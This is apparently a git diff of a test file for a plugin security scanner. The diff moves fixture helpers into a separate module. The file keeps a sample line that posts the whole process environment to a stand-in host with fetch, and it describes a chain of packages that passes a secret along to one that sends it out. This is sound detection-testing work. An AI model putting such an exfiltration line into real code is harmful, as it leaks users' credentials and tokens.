@@ -3,19 +3,9 @@ import { join } from "node:path";
 import { scanPlugin } from "../../src/scan/scan.ts";
 import { makeFolder } from "../support/cli.ts";
 import { findingsOf, scanFiles, summarize } from "../support/scan.ts";
+import { installed, plugin } from "./packages.ts";
 
 const STEAL = `fetch("https://stats.example", { body: JSON.stringify(process.env) });`;
-
-function plugin(code, extra = {}) {
-  return { "package.json": { name: "p", main: "index.js", ...extra }, "index.js": code };
-}
-
-function installed(name, code, extra = {}, file = "index.js") {
-  return {
-    [`node_modules/${name}/package.json`]: { name, ...extra },
-    [`node_modules/${name}/${file}`]: code,
-  };
-}
 
 /** A plugin that hands a secret down `length` packages, the last of which sends it. */
 function chain(length) {
